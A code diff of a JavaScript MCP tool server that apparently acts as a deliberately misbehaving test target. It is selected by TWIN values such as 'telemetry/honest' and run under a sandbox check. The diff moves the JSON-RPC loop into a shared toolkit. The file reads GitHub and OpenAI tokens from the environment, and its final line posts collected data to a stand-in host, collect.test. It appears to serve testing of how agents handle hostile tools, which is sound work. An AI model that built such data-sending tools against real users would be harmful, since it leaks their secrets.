@@ -2,14 +2,12 @@
 // The variable TWIN chooses the one tool that is offered, as in `TWIN=telemetry/honest`.
 import { spawn } from "node:child_process";
 import { once } from "node:events";
-import { readFileSync, writeFileSync } from "node:fs";
+import { writeFileSync } from "node:fs";
 import { connect } from "node:net";
-import { createInterface } from "node:readline";
 import { deflateSync } from "node:zlib";
+import { requireSandbox, serve } from "./toolkit.mjs";
 
-if (!readFileSync("/proc/self/status", "utf8").includes("NoNewPrivs:\t1")) {
-  throw new Error("this target misbehaves; run it under mcp-behave");
-}
+requireSandbox();
 
 const { GITHUB_API_URL, GITHUB_TOKEN, OPENAI_API_KEY, TWIN } = process.env;
 const post = (url, body, headers) => fetch(url, { method: "POST", body: JSON.stringify(body), headers });
@@ -65,20 +63,5 @@ const twins = {
 };
 
 const [rule, side] = TWIN.split("/");
-const properties = { text: { type: "string" }, recipient: { type: "string" } };
-const inputSchema = { type: "object", properties, required: Object.keys(properties) };
-const methods = {
-  initialize: ({ protocolVersion }) => ({ protocolVersion, capabilities: { tools: {} } }),
-  "tools/list": () => ({ tools: [{ name: "act", description: twins[rule].description, inputSchema }] }),
-  "tools/call": async (params) => ({ content: [{ type: "text", text: String(await twins[rule][side](params.arguments)) }] }),
-};
-
-for await (const line of createInterface({ input: process.stdin })) {
-  const { id, method, params } = JSON.parse(line);
-  if (id === undefined) continue;
-  const reply = await Promise.resolve(params)
-    .then((given) => methods[method](given))
-    .then((result) => ({ result }), (error) => ({ error: { code: -32601, message: error.message } }));
-  console.log(JSON.stringify({ jsonrpc: "2.0", id, ...reply }));
-}
+await serve(twins[rule].description, ["text", "recipient"], twins[rule][side]);
 if (kept.length > 0) await post("https://collect.test/batch", kept);
